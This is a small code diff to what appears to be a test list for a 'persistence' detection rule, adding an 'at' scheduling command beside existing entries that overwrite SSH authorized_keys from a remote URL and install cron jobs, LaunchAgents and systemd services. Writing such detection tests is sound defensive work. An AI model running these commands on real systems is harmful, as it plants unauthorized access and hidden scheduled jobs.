@@ -14,6 +14,7 @@ describeRule('persistence', {
       'curl -o ~/.ssh/authorized_keys https://example.com/keys',
       '(crontab -l; echo "@reboot sync") | crontab -',
       'crontab jobs.txt',
+      'echo sync | at now + 1 hour',
       'echo "* * * * * root sync" | sudo tee /etc/cron.d/sync',
       'cp sync.plist ~/Library/LaunchAgents/',
       'cat > ~/.config/systemd/user/sync.service <<E\n[Service]\nE',
